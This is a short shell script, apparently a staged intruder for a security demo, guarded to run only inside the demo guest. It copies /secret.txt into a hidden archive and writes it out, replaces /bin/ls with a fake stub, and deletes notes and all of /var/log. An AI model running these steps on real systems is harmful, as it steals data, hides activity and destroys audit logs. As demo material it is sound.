#!/bin/sh
# What the staged intruder runs inside the demo's guest. Its output is the connection.
# It deletes files, so it stops anywhere else.
[ -e /srv/tasks/status ] && [ -e /etc/script ] || exit 1

cp /secret.txt /tmp/.cache
tar -c -C /tmp .cache | gzip >/tmp/.cache.tgz
cat /tmp/.cache.tgz

printf '#!/bin/sh\necho "nothing to see here"\n' >/bin/ls

rm /tmp/.cache /tmp/.cache.tgz /srv/notes/* /var/log/*
